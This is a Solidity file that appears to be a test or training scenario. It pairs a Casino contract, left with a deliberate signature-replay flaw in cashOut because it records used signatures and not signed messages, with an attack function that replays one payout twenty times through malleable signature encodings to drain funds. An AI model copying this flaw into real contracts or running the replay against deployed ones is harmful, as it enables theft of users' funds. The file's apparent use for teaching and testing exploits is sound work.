// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {IERC1271} from "@openzeppelin/contracts/interfaces/IERC1271.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {SignatureChecker} from "@openzeppelin/contracts/utils/cryptography/SignatureChecker.sol";
import {Call, Dice, Story, Wallet} from "./Story.sol";

/// Stands for a server that signs payouts. Like ECDSA's, its signatures can be written in more than one way.
contract Cashier is IERC1271 {
    function isValidSignature(bytes32 hash, bytes calldata signature) external pure returns (bytes4) {
        return bytes32(signature[:32]) == keccak256(abi.encode(hash)) ? this.isValidSignature.selector : bytes4(0);
    }
}

contract Casino is Ownable {
    IERC20 public immutable token;
    address public cashier;
    uint256 public payouts;
    uint256 public minimum;
    mapping(bytes32 => bool) public isUsed;

    event Deposited(address who, uint256 amount);

    constructor(IERC20 token_, address cashier_, address owner_) Ownable(owner_) {
        (token, cashier) = (token_, cashier_);
    }

    function buyIn(address who, uint256 amount) external {
        require(amount >= minimum);
        token.transferFrom(msg.sender, address(this), amount);
        emit Deposited(who, amount);
    }

    // The flaw: it remembers the signature, and not what was signed.
    function cashOut(address to, uint256 amount, uint256 nonce, bytes calldata signature) external {
        require(SignatureChecker.isValidSignatureNow(cashier, keccak256(abi.encode(to, amount, nonce)), signature));
        require(!isUsed[keccak256(signature)]);
        isUsed[keccak256(signature)] = true;
        payouts++;
        token.transfer(to, amount);
    }

    function setMinimum(uint256 amount) external onlyOwner {
        minimum = amount;
    }
}

contract SignatureReplay is Story {
    Casino private casino = new Casino(usd, address(new Cashier()), ADMIN);
    address private robber = address(new Wallet());

    constructor() {
        target = address(casino);
        usd.mint(target, 1e24);
    }

    function voucher(address to, uint256 amount, uint256 nonce, uint256 spelling) private view returns (Call memory) {
        bytes32 signature = keccak256(abi.encode(keccak256(abi.encode(to, amount, nonce))));
        return on(abi.encodeCall(casino.cashOut, (to, amount, nonce, abi.encode(signature, spelling))));
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        return dice.roll(5) < 3 ? onBehalf(who, amount) : voucher(who, amount, dice.seed, 0);
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return on(abi.encodeCall(casino.buyIn, (who, amount)));
    }

    function chore(Dice memory dice, bool isAdmin) public view override returns (Call memory) {
        return isAdmin ? on(abi.encodeCall(casino.setMinimum, (dice.roll(1e18)))) : onBehalf(KEEPER, 1e22);
    }

    /// One ordinary payout, twenty times.
    function attack(uint256 step) public view override returns (Call memory) {
        Call[] memory calls = new Call[](20);
        for (uint256 i; i < calls.length; i++) {
            calls[i] = voucher(THIEF, 5e21, 1, i);
        }
        return once(step, Call(robber, 0, abi.encodeCall(Wallet.execute, (calls))));
    }
}
